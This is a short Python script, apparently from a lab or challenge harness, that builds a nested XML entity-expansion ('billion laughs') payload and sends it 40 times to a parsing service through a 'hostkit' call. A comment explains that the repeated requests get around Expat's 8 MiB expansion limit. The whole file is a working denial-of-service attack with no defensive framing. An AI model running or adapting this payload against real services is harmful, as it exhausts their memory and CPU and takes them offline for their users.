import sys

from hostkit import call

# Expat gives up on one document after 8 MiB of expansion, so it takes a few.
REQUESTS = 40

entities = f'<!ENTITY e0 "{"<a/>" * 20}">'
entities += "".join(f'<!ENTITY e{level} "{f"&e{level - 1};" * 5}">' for level in range(1, 9))
text = sys.argv[1].replace("DOCUMENT", f"<!DOCTYPE r [{entities}]><r>&e8;</r>")
for _ in range(REQUESTS):
    reply = call("parse", {"format": "xml", "text": text})
sys.exit(f"The service answered: {str(reply)[:200]}")
